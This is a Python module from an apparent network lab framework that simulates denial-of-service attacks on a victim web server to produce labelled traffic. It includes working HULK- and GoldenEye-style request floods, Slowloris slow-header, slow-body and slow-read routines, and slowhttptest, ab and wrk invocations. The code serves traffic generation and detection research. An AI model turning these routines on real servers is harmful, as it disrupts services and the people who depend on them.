"""Request floods and slow requests against Debian's web servers."""

import contextlib
import socket
import string

from lab import servers
from lab.catalogue import scenario
from lab.host import Host
from lab.scene import Scene, throttle
from lab.standins.browser import ACCEPT, BROWSERS, FORM
from lab.standins.sockets import dial, family, receive
from lab.standins.webapp import WebApp

CAPITALS = string.ascii_uppercase
MIXED = string.ascii_letters + string.digits


def stage(scene: Scene, ipv6: float = 0.25, takes_forms: bool = False) -> tuple[Host, Host, int]:
    attacker, victim = scene.pair(ipv6=ipv6)
    if takes_forms and scene.chance(0.75):  # most servers of plain files refuse a POST without waiting for its body
        return attacker, victim, WebApp(scene, victim).port
    return attacker, victim, servers.web(scene, victim)


def request_flood(scene: Scene, varied: bool) -> None:
    attacker, victim, port = stage(scene)
    workers, rate = scene.count(4, 60), scene.count(40 if varied else 15, 900)
    name = scene.endpoint(victim, port)
    plain = scene.pick(
        f"GET / HTTP/1.0\r\nAccept: */*\r\nAccept-Language: en\r\nHost: {name}\r\n\r\n",
        f"GET / HTTP/1.1\r\nHost: {name}\r\nUser-Agent: {scene.pick(*BROWSERS)}\r\n\r\n",
        "GET / HTTP/1.0\r\n\r\n",
        f"POST / HTTP/1.1\r\nHost: {name}\r\nContent-Length: 40\r\n\r\n{scene.word(40, 40)}",
    )

    def uncacheable() -> str:
        return (
            f"GET /?{scene.word(3, 10, CAPITALS)}={scene.word(3, 10, CAPITALS)} HTTP/1.1\r\n"
            f"Accept-Encoding: identity\r\nHost: {name}\r\nKeep-Alive: {scene.rng.randint(110, 120)}\r\n"
            f"User-Agent: {scene.pick(*BROWSERS)}\r\nAccept-Charset: ISO-8859-1,utf-8;q=0.7,*;q=0.7\r\n"
            f"Connection: close\r\nReferer: http://search.example/?q={scene.word(5, 10, CAPITALS)}\r\n"
            "Cache-Control: no-cache\r\n\r\n"
        )

    def work() -> None:
        scene.pause(scene.rng.uniform(0, min(0.3, workers / rate)))
        for _ in scene.every(workers / rate, 0.8):
            with contextlib.suppress(OSError), dial(scene, victim, port) as connection:
                connection.sendall((uncacheable() if varied else plain).encode())
                receive(connection)

    scene.begin(f"{rate} requests a second on {workers} threads", [attacker], [victim])
    scene.act(attacker, work, 15, workers)


@scenario("dos_hulk", takes=10)
def uncacheable_flood(scene: Scene) -> None:
    request_flood(scene, varied=True)


@scenario("dos_hulk")
def repeated_request_flood(scene: Scene) -> None:
    request_flood(scene, varied=False)


@scenario("dos_hulk")
def load_tool_flood(scene: Scene) -> None:
    attacker, victim, port = stage(scene)
    throttle(attacker, scene.spread(0.5, 20))
    clients = scene.count(30, 400)
    command = scene.rotate(f"ab -r -n 4000 -c {clients}", f"wrk -t1 -d8 -c{clients}", f"ab -r -k -n 6000 -c {clients}")
    scene.begin(command, [attacker], [victim])
    scene.tool(attacker, *command.split(), f"http://{scene.endpoint(victim, port)}/", seconds=8, check=False)


@scenario("dos_goldeneye", takes=16)
def keep_alive_flood(scene: Scene) -> None:
    """GoldenEye's pattern: rounds of many kept-alive, uncacheable requests. Debian 12's goldeneye crashes at start."""
    attacker, victim, port = stage(scene)
    workers, sockets, rate = scene.count(1, 10), scene.count(15, 300), scene.count(60, 2500)
    methods = scene.rotate(("GET",), ("GET",), ("GET", "POST"), ("POST",))

    def noise(most: int) -> str:
        pairs = range(scene.rng.randint(1, most))
        return "&".join(f"{scene.word(3, 10, MIXED)}={scene.word(3, 20, MIXED)}" for _ in pairs)

    def request() -> bytes:
        method = scene.pick(*methods)
        optional = (
            "Accept-Charset: ISO-8859-1,utf-8;q=0.4,*;q=0.2",
            f"Referer: http://search.example/{scene.word(5, 10, MIXED)}?{noise(6)}",
            f"Content-Type: {scene.pick(FORM, 'multipart/form-data')}",
            f"Cookie: {noise(5)}",
        )
        headers = [
            f"User-Agent: {scene.pick(*BROWSERS)}",
            f"Cache-Control: {scene.pick('no-cache', 'max-age=0')}",
            f"Accept-Encoding: {scene.pick('*', 'identity', 'gzip', 'deflate, gzip')}",
            "Connection: keep-alive",
            f"Keep-Alive: {scene.rng.randint(1, 1000)}",
            f"Host: {scene.at(victim)}",
            *(header for header in optional if scene.chance(0.5)),
            *["Content-Length: 0"] * (method == "POST"),
        ]
        scene.rng.shuffle(headers)
        return "\r\n".join([f"{method} /?{noise(5)} HTTP/1.1", *headers, "", ""]).encode()

    def work() -> None:
        for _ in scene.every(0, times=50):
            with contextlib.suppress(OSError), contextlib.ExitStack() as stack:
                held = []
                for _ in scene.every(workers / rate, 0.5, sockets):
                    held.append(stack.enter_context(dial(scene, victim, port)))
                    held[-1].sendall(request())
                for connection in held:
                    receive(connection)

    scene.begin(f"{workers} workers with {sockets} connections each, {rate} a second", [attacker], [victim])
    scene.act(attacker, work, 15, workers)


def slowhttptest(scene: Scene, mode: str, path: str) -> None:
    attacker, victim, port = stage(scene, ipv6=0, takes_forms=mode.startswith("-B"))
    options = f"{mode} -c {scene.count(50, 900)} -r {scene.count(15, 300)} -l {scene.rng.randint(20, 40)}"
    scene.begin(f"slowhttptest {options}", [attacker], [victim])
    url = f"http://{scene.endpoint(victim, port)}{path}"
    scene.tool(attacker, "slowhttptest", *options.split(), "-v", 0, "-u", url, seconds=45)


@scenario("dos_slowloris", takes=8)
def slowhttptest_headers(scene: Scene) -> None:
    slowhttptest(
        scene, f"-H -i {scene.count(2, 12)} -x {scene.count(4, 64)} -t {scene.pick('GET', 'GET', 'POST')}", "/"
    )


@scenario("dos_slowhttptest", takes=8)
def slowhttptest_body(scene: Scene) -> None:
    slowhttptest(scene, f"-B -i {scene.count(2, 12)} -x {scene.count(4, 64)} -s {scene.pick(4096, 8192)}", "/form")


@scenario("dos_slowhttptest", takes=7)
def slowhttptest_read(scene: Scene) -> None:
    window = scene.pick("-w 1 -y 512", "-w 512 -y 1024", "-w 10 -y 20")
    slowhttptest(scene, f"-X {window} -n {scene.count(1, 5)} -z 32 -k {scene.pick(1, 3)}", servers.LARGE_FILE)


def hold(scene: Scene, manner: str) -> None:
    """Open many connections and keep each one busy with a trickle."""
    attacker, victim, port = stage(scene, takes_forms=manner == "body")
    sockets, gap, rate = scene.count(30, 400), scene.spread(2, 15), scene.spread(30, 2000)
    agent = f"User-Agent: {scene.pick(*BROWSERS)}\r\n"
    host = f"Host: {scene.endpoint(victim, port)}\r\n"
    line_by_line = scene.chance(0.6)

    def opening() -> list[str]:
        if manner == "body":
            return [f"POST /form HTTP/1.1\r\n{host}{agent}Content-Type: {FORM}\r\nContent-Length: 100000\r\n\r\n"]
        if manner == "read":
            return [f"GET {servers.LARGE_FILE} HTTP/1.1\r\n{host}{agent}{ACCEPT}\r\n"]
        line = f"GET /?{scene.rng.randrange(2000)} HTTP/1.1\r\n"
        if line_by_line:
            return [line, agent, "Accept-language: en-US,en,q=0.5\r\n"]
        return [f"{line}{host}{agent}Content-Length: 42\r\n"]

    def trickle(connection: socket.socket) -> None:
        if manner == "read":
            connection.recv(64)
        else:
            connection.send(f"X-a: {scene.rng.randrange(5000)}\r\n".encode() if manner == "headers" else b"a")

    def work() -> None:
        with contextlib.ExitStack() as stack:
            held = []
            for _ in scene.every(1 / rate, 0.3, sockets):
                connection = stack.enter_context(socket.socket(family(scene)))
                connection.settimeout(2)
                if manner == "read":
                    connection.setsockopt(socket.SOL_SOCKET, socket.SO_RCVBUF, 256)
                with contextlib.suppress(OSError):
                    connection.connect((scene.at(victim), port))
                    for part in opening():
                        connection.send(part.encode())
                    connection.setblocking(False)
                    held.append(connection)
            for _ in scene.every(gap):
                for connection in held:
                    with contextlib.suppress(OSError):
                        trickle(connection)

    scene.begin(f"slow {manner}: {sockets} connections, fed every {gap:.0f} s", [attacker], [victim])
    scene.act(attacker, work, 15 + gap * 2.5)


@scenario("dos_slowloris", takes=10)
def slow_headers(scene: Scene) -> None:
    hold(scene, "headers")


@scenario("dos_slowhttptest")
def slow_transfer(scene: Scene) -> None:
    hold(scene, scene.rotate("body", "read"))
